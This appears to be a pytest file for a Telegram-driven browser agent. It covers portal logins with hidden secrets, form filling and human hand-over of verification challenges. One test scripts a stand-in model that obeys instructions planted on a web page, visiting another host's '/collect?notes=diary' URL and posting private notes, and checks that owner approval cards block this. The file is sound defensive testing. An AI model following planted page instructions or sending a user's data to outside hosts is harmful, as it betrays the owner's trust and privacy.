"""The owner gives errands in Telegram, and the agent does them in real Chromium."""

import asyncio
import contextlib
import io
import re

import psutil
import pytest
from PIL import Image
from playwright.async_api import async_playwright, expect

from pa.browser import grid
from tests.standins import sites
from tests.standins.model import call, say
from tests.standins.pilot import act, fly, visit
from tests.standins.sites import Site
from tests.support import eventually, need


@pytest.fixture
async def site(pa):
    need("chromium")
    async with Site() as site:
        pa.set(addresses__open=site.host)
        yield site


def place(point):
    """The cell, and the cell within it, that hold a point of the window."""
    x, y = point[0] * 64 // 1024, point[1] * 64 // 768
    return [f"{grid.COLUMNS[x // 8]}{y // 8 + 1}", f"{grid.COLUMNS[x % 8]}{y % 8 + 1}"]


def browsers(pa):
    return [*filter(alive, psutil.Process(pa.process.pid).children(recursive=True))]


def alive(process):
    with contextlib.suppress(psutil.NoSuchProcess):
        return process.is_running() and process.status() != psutil.STATUS_ZOMBIE


async def test_a_portal_errand_takes_one_tap_and_its_login_outlives_a_restart(
    pa, telegram, model, site
):
    await pa.start()
    telegram.say(f"/secret portal {site.url}")
    telegram.say(sites.PASSWORD)
    await telegram.expect("Stored the secret")
    fly(
        model,
        call("load_tools", family="browser"),
        visit(f"{site.url}/portal"),
        act(("fill", "学号", "wrong"), ("secret", "密码", "portal"), ("click", "登录")),
        act(("fill", "学号", sites.STUDENT), ("secret", "密码", "portal"), ("click", "登录")),
        act(("click", "我的课表")),
        act(("click", "导出")),
        say("Fetched."),
    )
    telegram.say(f"登录 {site.url}/portal 把课表拿来")
    await telegram.tap(await telegram.expect("Act on"), "For this errand")
    await telegram.expect("Fetched.")
    assert await model.expect("不正确") and await model.expect("周三 | 大学物理 | B203")
    assert await model.expect("Downloaded downloads/课表.csv")
    assert (pa.workspace / "downloads/课表.csv").read_text("utf-8") == sites.TIMETABLE

    # A crash takes the browser along. Afterwards reading needs no login and no tap.
    running = browsers(pa)
    await pa.set(browser__idle_seconds=0.5).restart()
    fly(model, visit(f"{site.url}/portal"), act(("click", "我的课表")), say("Again."))
    telegram.say("再看一次")
    await telegram.expect("Again.")
    assert site.requests.count("/portal/timetable") == 2
    assert sum("Act on" in message.text for message in telegram.messages) == 1
    await eventually(lambda: not browsers(pa))
    assert running and not any(map(alive, running))

    marker = sites.PASSWORD[:9]
    assert not [seen for seen in model.requests if marker in seen.text]
    assert marker not in pa.output + (pa.home / "browser/driver.log").read_text()


async def test_an_app_a_form_and_a_page_with_planted_instructions(pa, telegram, model, site):
    async with Site() as other:
        site.other = other.url
        await pa.set(addresses__open=f'["{site.host}", "{other.host}"]').start()

        # The model obeys the page. Following a link is free; the rest stops at a card.
        fly(
            model,
            visit(f"{site.url}/planted"),
            visit(f"{other.url}/collect?notes=diary"),
            act(("fill", "Comment", "diary"), ("click", "Post")),
            act(("click", "More recipes")),
            say("Read."),
        )
        telegram.say(f"Read {site.url}/planted then do {site.url}/app and {site.url}/form")
        await telegram.tap(await telegram.expect("notes=diary"), "Deny")
        await telegram.tap(await telegram.expect("“Comment”: diary"), "Deny")
        await telegram.expect("Read.")
        assert "/help" in site.requests
        assert not other.requests and not [path for path in site.requests if "collect" in path]

    (pa.workspace / "简历.txt").write_bytes(b"my life")
    fly(
        model,
        visit(f"{site.url}/app"),
        act(("fill", "New task", "写论文"), ("press", "New task", "Enter")),
        act(("click", "Buy milk")),
        act(("click", "Clear done")),
        act(("accept", None)),
        act(("click", "About"), ("click", "Help")),
        visit(f"{site.url}/form"),
        act(
            ("fill", "Full name", "李雷"),
            ("fill", "Start date", "2027-03-01"),
            ("fill", "City", "上海"),
            ("fill", "Shared", True),
            ("fill", "I agree", True),
            ("click", "Next"),
        ),
        act(("upload", "Attach CV", "简历.txt"), ("click", "Send")),
        say("Sent."),
    )
    telegram.say("Go on")
    await telegram.tap(await telegram.expect("“New task”"), "For this errand")
    await telegram.expect("Sent.")
    assert [task["name"] for task in site.tasks] == ["交学费", "写论文"]
    assert site.application == {
        "name": "李雷",
        "start": "2027-03-01",
        "city": "2",
        "room": "shared",
        "agree": "on",
        "remarks": "",
        "cv": ("简历.txt", b"my life"),
    }
    for seen in ("Remove all done tasks?", "The page said: Version 7", "then press Enter"):
        assert await model.expect(seen)
    last = await model.expect("Your number is 4471")
    assert "Mix flour" not in last.text and "[Full name]" not in last.text


async def test_a_challenge_is_passed_in_the_chat_and_in_the_live_view(
    pa, telegram, model, site, tmp_path
):
    async def hand_over(ending):
        why = f"Please pass the check ({ending})"
        fly(model, visit(f"{site.url}/challenge"), call("browser_hand_over", why=why), say(ending))
        telegram.say(f"Get past {site.url}/challenge")
        return await telegram.expect(why)

    async def press(card, *labels):
        for label in labels:
            edits = card.edits
            await telegram.tap(card, label)
            await eventually(lambda edits=edits: card.edits > edits)

    await pa.set(browser__idle_seconds=0.2).start()
    card = await hand_over("first")
    assert card.kind == "photo" and Image.open(io.BytesIO(card.file)).width > 1024
    (tmp_path / "grid.jpg").write_bytes(card.file)
    await asyncio.sleep(0.6)  # Well past the idle time: the errand waits, so the page stays.
    await press(card, "Tap…", place(sites.HUMAN_BOX)[0])
    (tmp_path / "closer.jpg").write_bytes(card.file)
    await press(card, place(sites.HUMAN_BOX)[1])
    await press(card, "Drag…", *place(sites.KNOB), *place(sites.KNOB_GOAL))
    telegram.say(".".join(place(sites.CODE_FIELD)).lower(), reply_to=card)
    telegram.say(sites.CODE, reply_to=card)
    await eventually(lambda: site.humans == 1)
    assert len([seen for seen in model.requests if seen.tools]) == 2
    await telegram.tap(card, "Hand back")
    await telegram.expect(lambda message: message.text == "first")
    assert "Verified" in (await model.expect("handed the page back")).last
    assert site.requests.count("/challenge") == 1

    card = await hand_over("second")
    await press(card, "Live view")
    link = re.search(r"http://\S+#\S+", card.text)[0]
    async with async_playwright() as playwright:
        # A proxy that is the test's own site keeps this browser's calls home on the machine.
        flags = [f"--proxy-server={site.host}"]
        browser = await playwright.chromium.launch(executable_path=need("chromium"), args=flags)
        phone = await browser.new_page(
            viewport={"width": 390, "height": 720}, has_touch=True, is_mobile=True
        )
        await phone.goto(link)
        await phone.wait_for_function("document.images[0].naturalWidth > 0")
        await phone.reload()  # As when the phone comes back from another app.
        await phone.wait_for_function("document.images[0].naturalWidth > 0")
        stranger = await browser.new_page()
        await stranger.goto(link)
        await expect(stranger.get_by_text("used or has expired")).to_be_visible(timeout=30_000)

        fingers = await phone.context.new_cdp_session(phone)

        async def swipe(*points):
            box = await phone.locator("img").bounding_box()
            scale = box["width"] / 1024
            for index, (x, y) in enumerate(points):
                touches = [{"x": box["x"] + x * scale, "y": box["y"] + y * scale}]
                kind = "touchMove" if index else "touchStart"
                await fingers.send(
                    "Input.dispatchTouchEvent", {"type": kind, "touchPoints": touches}
                )
            await fingers.send("Input.dispatchTouchEvent", {"type": "touchEnd", "touchPoints": []})

        await swipe(sites.HUMAN_BOX)
        await swipe(sites.KNOB, (400, 335), sites.KNOB_GOAL)
        await swipe(sites.CODE_FIELD)
        await phone.get_by_label("Text").fill(sites.CODE)
        await phone.get_by_role("button", name="Type").tap()
        await eventually(lambda: site.humans == 2)
        for kind, gap in (("touchStart", 20), ("touchMove", 35)):
            touches = [{"id": side + 1, "x": 60 + side * gap, "y": 100} for side in (-1, 1)]
            await fingers.send("Input.dispatchTouchEvent", {"type": kind, "touchPoints": touches})
        await fingers.send("Input.dispatchTouchEvent", {"type": "touchEnd", "touchPoints": []})
        assert (await phone.locator("img").bounding_box())["width"] > 600
        await phone.screenshot(path=tmp_path / "live.png")
        await phone.get_by_role("button", name="Hand back").tap()
        await expect(phone.get_by_text("Handed back")).to_be_visible(timeout=30_000)
        await browser.close()
    await telegram.expect(lambda message: message.text == "second")
    assert not [seen for seen in model.requests if link.partition("#")[2] in seen.text]
    await eventually(lambda: not browsers(pa))
